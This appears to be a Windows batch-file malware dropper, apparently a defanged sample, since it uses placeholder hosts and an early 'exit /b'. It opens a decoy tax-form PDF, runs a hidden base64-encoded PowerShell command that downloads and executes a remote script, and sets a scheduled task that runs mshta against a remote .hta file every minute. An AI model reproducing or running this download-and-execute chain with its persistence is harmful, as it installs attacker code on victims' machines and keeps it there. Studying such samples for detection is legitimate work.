@echo off
exit /b
rem https://docs.osvendor.example/schtasks
ping -n 1 192.0.2.1 >nul
start https://www.taxoffice.example/forms/return.pdf
powershell -nop -w hidden -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBiAGoAZQBjAHQAIABOAGUAdAAuAFcAZQBiAEMAbABpAGUAbgB0ACkALgBEAG8AdwBuAGwAbwBhAGQAUwB0AHIAaQBuAGcAKAAnAGgAdAB0AHAAcwA6AC8ALwBlAG4AYwAtAHMAdABhAGcAZQAuAHQAZQBzAHQALwBhAC8AbwBuAGUAJwApAA==
schtasks /create /sc minute /tn Upd /tr "mshta http://203.0.113.71/k.hta" /f
